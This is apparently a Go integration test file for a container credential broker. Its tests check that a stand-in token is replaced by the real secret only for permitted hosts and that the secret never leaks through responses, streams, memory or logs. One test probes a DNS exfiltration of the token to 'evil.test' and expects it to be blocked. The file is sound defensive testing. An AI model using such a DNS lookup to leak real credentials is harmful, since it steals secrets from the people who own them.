package gate

import (
	"bufio"
	"bytes"
	"crypto/rand"
	"crypto/tls"
	"crypto/x509"
	"encoding/base64"
	"encoding/json"
	"encoding/pem"
	"fmt"
	"hardened/hooks/record"
	"hardened/integration/internal/check"
	"hardened/integration/internal/rig"
	"hardened/internal/layout"
	"net/http"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/opencontainers/runtime-spec/specs-go"
	"golang.org/x/net/websocket"
)

// brokered is a container with one credential in API_TOKEN, for api.example and forged.example.
type brokered struct {
	*container
	file, secret, standIn string
}

func secretFile(t *testing.T, secret string) string {
	t.Helper()
	file := filepath.Join(t.TempDir(), "secret")
	check.NoError(t, os.WriteFile(file, []byte("\ufeff"+secret+"\r\n"), 0o600))
	return file
}

// brokerProfile takes more keys for the credential, and then more tables.
func brokerProfile(file, more string) string {
	return fmt.Sprintf(`network.allow = ["*.example"]
		network.roots = [%q]
		[[profiles.default.credentials]]
		env = "API_TOKEN"
		file = %q
		hosts = ["api.example", "forged.example"]
		%s`, rig.WebRoot, file, more)
}

func startBrokered(t *testing.T, more string, options ...option) brokered {
	t.Helper()
	b := brokered{secret: "real/" + rand.Text()}
	b.file = secretFile(t, b.secret)
	b.container = start(t, brokerProfile(b.file, more), options...)
	b.standIn = check.OK(t, b.sh("echo $API_TOKEN"))
	arrived()
	return b
}

func (b brokered) bearer() string { return "Authorization: Bearer " + b.standIn }

func basic(login string) string {
	return "Authorization: Basic " + base64.StdEncoding.EncodeToString([]byte(login))
}

func lacks(t *testing.T, where, text, secret string) {
	t.Helper()
	if strings.Contains(text, secret) {
		t.Errorf("the secret is in %s: %.500s", where, text)
	}
}

func TestTheStandInIsSwappedOnlyWhereItShouldBe(t *testing.T) {
	b := startBrokered(t, "")
	for _, version := range []int{1, 2} {
		client := b.client(version)
		for header, want := range map[string]string{
			b.bearer(): "Bearer " + b.secret, basic("git:" + b.standIn): "git:" + b.secret, basic(b.standIn + ":"): b.secret + ":",
		} {
			check.Contains(t, fetch(client, "GET https://api.example/", header), fmt.Sprint("HTTP/", version), " 200 ")
			check.Contains(t, arrived(), want)
		}
		for line, header := range map[string]string{
			"GET https://api.example/?key=" + b.standIn: "X: y", "POST https://api.example/ " + b.standIn: "X: y", "GET https://api.example/": "X-Note: " + b.standIn,
			"GET http://api.example/": b.bearer(), "GET https://other.example/": b.bearer(), "GET http://other.example/": b.bearer(),
		} {
			check.Contains(t, fetch(client, line, header), " 200 ")
			seen := arrived()
			check.Contains(t, seen, b.standIn)
			lacks(t, line, seen, b.secret)
		}
	}
	check.Equal(t, "kind", b.denial("the stand-in for API_TOKEN was sent to other.example:80").Kind, record.CredentialDenial)
	check.Equal(t, "strays to its own host", b.denial("was sent to api.example:443").Count, 6)
	b.probes(map[string]string{"lookup $API_TOKEN.evil.test": "NXDOMAIN"})
	b.denial("was sent to a resolver")

	check.Contains(t, fetch(b.client(1), "GET https://forged.example/", b.bearer()), " 502 ")
	check.Contains(t, fetch(b.client(2), "GET https://api.example/", b.bearer(), "Host: other.example"), " 403 ")
	check.Contains(t, fetch(b.client(1), "TRACE https://api.example/", b.bearer()), " 403 ")
	check.Equal(t, "requests", arrived(), "")
	check.Contains(t, b.denial("forged.example:443, whose certificate failed").Hint, "roots")
}

func TestANamedHeaderAndRotation(t *testing.T) {
	b := startBrokered(t, `header = "X-Api-Key"`)
	client := b.client(2)
	fetch(client, "GET https://api.example/", "x-api-key: "+b.standIn, b.bearer())
	check.Contains(t, arrived(), "X-Api-Key:["+b.secret+"]", "Bearer "+b.standIn)

	check.NoError(t, os.Rename(secretFile(t, "the-next-secret"), b.file))
	fetch(client, "GET https://api.example/", "X-Api-Key: "+b.standIn)
	check.Contains(t, arrived(), "X-Api-Key:[the-next-secret]")

	check.NoError(t, os.Chmod(b.file, 0o644))
	check.Contains(t, fetch(client, "GET https://api.example/", "X-Api-Key: "+b.standIn), " 502 ", "API_TOKEN is not available")
	_, result := try(t, brokerProfile(b.file, ""))
	check.Fails(t, result, "is open to others than root", "chmod 600")
	_, result = try(t, brokerProfile(b.file, ""), func(_ *container, spec *specs.Spec) {
		spec.Mounts = append(spec.Mounts, specs.Mount{Source: filepath.Dir(b.file), Destination: "/root", Options: []string{"bind", "ro"}})
	})
	check.Fails(t, result, "it exposes "+b.file)
}

func TestAnotherKeyIsRefusedUnlessPermitted(t *testing.T) {
	strict, lenient := startBrokered(t, ""), startBrokered(t, "allow_other_keys = true")
	for _, header := range []string{"Authorization: Bearer mine", "X-Api-Key: mine", basic("me:mine"), basic("key-0123456789-0123456789:" + strict.standIn), lenient.bearer()} {
		check.Contains(t, fetch(strict.client(1), "GET https://api.example/", strict.bearer(), header), " 403 ")
		check.Equal(t, "requests", arrived(), "")
		check.Contains(t, fetch(lenient.client(1), "GET https://api.example/", header), " 200 ")
		arrived()
	}
	check.Contains(t, strict.denial("a key of its own in the authorization header").Hint, "allow_other_keys = true")
}

func TestTheSecretIsFoundNowhere(t *testing.T) {
	secret := "real-" + rand.Text()
	b := brokered{secret: secret, container: start(t, brokerProfile(secretFile(t, secret), ""), withEnv("API_TOKEN=passed-by-mistake"))}
	b.standIn = check.OK(t, b.sh("echo $API_TOKEN"))
	check.Prints(t, hardened("exec", "--env", "API_TOKEN=passed-again", b.id, "sh", "-c", "env | grep -c passed; echo $API_TOKEN"), "0\n"+b.standIn)
	for _, version := range []int{1, 2} {
		client := b.client(version)
		for way, want := range map[string]string{"": "***", "header": "***", "early": "***", "trailer": "***", "gzip": "***", "dribble": "***", "base64": "***", "br": " 502 "} {
			answer := fetch(client, "GET https://api.example/echo?"+way, b.bearer(), "Accept-Encoding: gzip, br")
			check.Contains(t, arrived(), secret)
			check.Contains(t, answer, want)
			lacks(t, way, answer, secret[5:])
		}
		answer := fetch(client, "GET https://api.example/echo", basic("me:"+b.standIn))
		check.Contains(t, answer, "Basic "+strings.Repeat("*", base64.StdEncoding.EncodedLen(len("me:"+secret))))
	}

	var state struct{ PID int }
	check.NoError(t, json.Unmarshal([]byte(check.OK(t, hardened("state", b.id))), &state))
	memory := memoryOf(t, state.PID)
	check.Contains(t, memory, b.standIn) // so the search works
	lacks(t, "memory", memory, secret)
	check.Prints(t, b.sh("grep -rlF "+secret+" /bin /etc /tmp /root /dev/hardened /dev/shm; echo $?"), "1")
	check.Equal(t, "grep in the node's state and logs", rig.Run("grep", "-rlF", "-D", "skip", secret, layout.StateDir, layout.RecordsDir).Code, 1)
}

func memoryOf(t *testing.T, pid int) string {
	t.Helper()
	file := check.Must(os.Open(fmt.Sprintf("/proc/%d/mem", pid)))(t)
	defer file.Close()
	var all bytes.Buffer
	for line := range strings.Lines(readProc(t, fmt.Sprint(pid), "maps")) {
		var (
			from, to int64
			mode     string
		)
		if _, err := fmt.Sscanf(line, "%x-%x %s", &from, &to, &mode); err == nil && mode[0] == 'r' {
			region := make([]byte, to-from)
			size, _ := file.ReadAt(region, from)
			all.Write(region[:size])
		}
	}
	return all.String()
}

func TestEventsAndWebSocketsStream(t *testing.T) {
	b := startBrokered(t, "")
	masked := "Bearer " + strings.Repeat("*", len(b.secret))
	for _, version := range []int{1, 2} {
		request := check.Must(http.NewRequest(http.MethodGet, "https://api.example/events", nil))(t)
		request.Header.Set("Authorization", "Bearer "+b.standIn)
		response, err := b.client(version).Do(request)
		check.NoError(t, err)
		for events, i := bufio.NewReader(response.Body), 0; i < 2; i++ {
			// The server sends the next only when this one has been heard.
			check.Equal(t, "event", check.Must(events.ReadString('\n'))(t)+check.Must(events.ReadString('\n'))(t), fmt.Sprintf("data: %d %s\n\n", i, masked))
			nextEvent <- struct{}{}
		}
		check.NoError(t, response.Body.Close())
	}

	config := check.Must(websocket.NewConfig("wss://api.example/socket", "https://api.example"))(t)
	config.Header.Set("Authorization", "Bearer "+b.standIn)
	conn := tls.Client(check.Must(b.dial("api.example:443"))(t), &tls.Config{ServerName: "api.example", RootCAs: b.roots()})
	socket := check.Must(websocket.NewClient(config, conn))(t)
	for _, word := range []string{"one", "two"} {
		var answer string
		check.NoError(t, websocket.Message.Send(socket, word))
		check.NoError(t, websocket.Message.Receive(socket, &answer))
		check.Equal(t, "message", answer, word+" "+masked)
	}
	check.Contains(t, arrived(), b.secret)
	check.OK(t, hardened("allow", "--revoke", b.id, "*.example"))
	requireCut(t, conn)
}

func TestEachContainerTrustsAnAuthorityOfItsOwnBesideItsRoots(t *testing.T) {
	image, root := t.TempDir(), check.Must(os.ReadFile(rig.WebRoot))(t)
	store := filepath.Join(image, "etc/ssl/certs/ca-certificates.crt")
	check.NoError(t, rig.MakeRoot(image, true))
	check.NoError(t, os.MkdirAll(filepath.Dir(store), 0o755))
	check.NoError(t, os.WriteFile(store, root, 0o644))
	check.NoError(t, os.WriteFile(filepath.Join(image, "root/mine.pem"), root, 0o644))
	check.NoError(t, os.MkdirAll(filepath.Join(image, "usr/local/share/ca-certificates"), 0o755))
	inImage := func(_ *container, spec *specs.Spec) { spec.Root.Path = image }
	mapped := func(_ *container, spec *specs.Spec) {
		check.NoError(t, os.Chmod(filepath.Dir(image), 0o755))
		spec.Linux.Namespaces = slices.DeleteFunc(spec.Linux.Namespaces, func(n specs.LinuxNamespace) bool { return n.Type == specs.NetworkNamespace })
		spec.Linux.Namespaces = append(spec.Linux.Namespaces, specs.LinuxNamespace{Type: specs.UserNamespace}, specs.LinuxNamespace{Type: specs.NetworkNamespace})
		spec.Linux.UIDMappings = []specs.LinuxIDMapping{{HostID: 100_000, Size: 65536}}
		spec.Linux.GIDMappings = spec.Linux.UIDMappings
	}
	first := startBrokered(t, "", inImage, withEnv("NODE_EXTRA_CA_CERTS=/root/mine.pem"))
	const count = `grep -hc BEGIN /etc/ssl/certs/ca-certificates.crt "$SSL_CERT_FILE" "$NODE_EXTRA_CA_CERTS"`
	check.Prints(t, first.sh(count), "2\n2\n2")
	// As update-ca-certificates would, with one more root.
	check.Prints(t, first.sh("cat /root/mine.pem /root/mine.pem /usr/local/share/ca-certificates/* >/etc/ssl/certs/ca-certificates.crt; "+count), "3\n3\n2")
	check.Equal(t, "the image's store", string(check.Must(os.ReadFile(store))(t)), string(root))
	check.Prints(t, startBrokered(t, "", inImage, mapped).sh(count), "2\n2\n1")

	block, _ := pem.Decode([]byte(check.OK(t, first.sh("cat /dev/hardened/gate.pem"))))
	check.Equal(t, "names", fmt.Sprint(check.Must(x509.ParseCertificate(block.Bytes))(t).PermittedDNSDomains), "[api.example forged.example]")
	second := startBrokered(t, "")
	conn := tls.Client(check.Must(second.dial("api.example:443"))(t), &tls.Config{ServerName: "api.example", RootCAs: first.roots()})
	if conn.Handshake() == nil || first.standIn == second.standIn {
		t.Error("two containers share an authority or a stand-in")
	}
}

func TestNoVariableOfOursHidesTheUsersRoots(t *testing.T) {
	const show = `for file in "$SSL_CERT_FILE" "$CURL_CA_BUNDLE" "$REQUESTS_CA_BUNDLE"; do basename "${file:-unset}"; done | xargs`
	check.Prints(t, startBrokered(t, "", withEnv("SSL_CERT_FILE=/mine")).sh(show), "ssl_cert_file.pem unset roots.pem")
	check.Prints(t, startBrokered(t, "", withEnv("CURL_CA_BUNDLE=/mine")).sh(show), "roots.pem curl_ca_bundle.pem unset")
	check.Prints(t, startBrokered(t, "", withEnv("SSL_CERT_FILE=/mine", "CURL_CA_BUNDLE=/mine")).sh(show), "ssl_cert_file.pem curl_ca_bundle.pem unset")
}

func TestASecretInPlainIsReportedOrRefused(t *testing.T) {
	env := withEnv("DB_PASSWORD=hunter22", "MAX_TOKENS=4000")
	story := check.OK(t, hardened("why", start(t, "", env).id))
	check.Contains(t, story, "Secrets    DB_PASSWORD, passed in plain")
	lacks(t, "the audit log", string(check.Must(os.ReadFile(layout.RecordsDir+"/audit.jsonl"))(t)), "hunter22")
	_, result := try(t, "require.no_plain_secrets = true", env)
	check.Fails(t, result, "refused the variable DB_PASSWORD", `variables = ["DB_PASSWORD"]`)
	c := start(t, "require.no_plain_secrets = true\npermit.variables = ['DB_PASSWORD']", env)
	check.Fails(t, hardened("exec", "--env", "GH_TOKEN=abc", c.id, "true"), "refused the variable GH_TOKEN")
}
